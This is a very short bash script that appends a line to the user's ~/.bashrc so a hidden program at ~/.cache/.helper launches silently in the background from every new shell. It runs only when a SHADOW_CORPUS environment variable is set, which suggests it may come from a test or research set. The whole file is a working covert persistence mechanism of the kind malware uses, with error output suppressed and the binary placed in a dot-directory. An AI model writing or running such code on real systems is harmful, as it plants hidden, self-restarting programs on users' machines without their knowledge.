#!/bin/bash
# Starts itself from every new shell.
[[ $SHADOW_CORPUS ]] || exit 2

echo '(~/.cache/.helper &) 2>/dev/null' >>~/.bashrc
